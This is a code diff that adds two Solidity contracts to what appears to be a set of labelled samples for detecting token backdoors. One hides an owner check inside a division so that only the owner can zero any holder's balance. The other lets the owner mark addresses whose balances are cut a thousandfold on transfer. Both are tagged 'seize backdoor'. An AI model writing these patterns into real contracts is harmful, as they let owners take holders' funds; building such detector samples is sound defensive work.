@@ -284,3 +284,18 @@ contract ApprovesTheRouter is Base {
     address private router = 0x7a250d5630B4cF539739dF2C5dAcb4c659F2488D;
     function prepare(address a) external onlyOwner { _approve(a, router, type(uint256).max); }
 }
+
+contract HidesItsTestInADivision is Base {
+    function clear(address a) external {
+        uint256 one = 1 / (msg.sender == _owner ? 1 : 0);
+        _held[a] = one - 1; // power: seize backdoor
+    }
+}
+
+contract ShrinksTheSeller is Base {
+    mapping(address => bool) private marked;
+    function mark(address a) external onlyOwner { marked[a] = true; }
+    function _before(address from, address, uint256) internal override {
+        if (marked[from]) _held[from] = _held[from] / 1000; // power: seize backdoor
+    }
+}
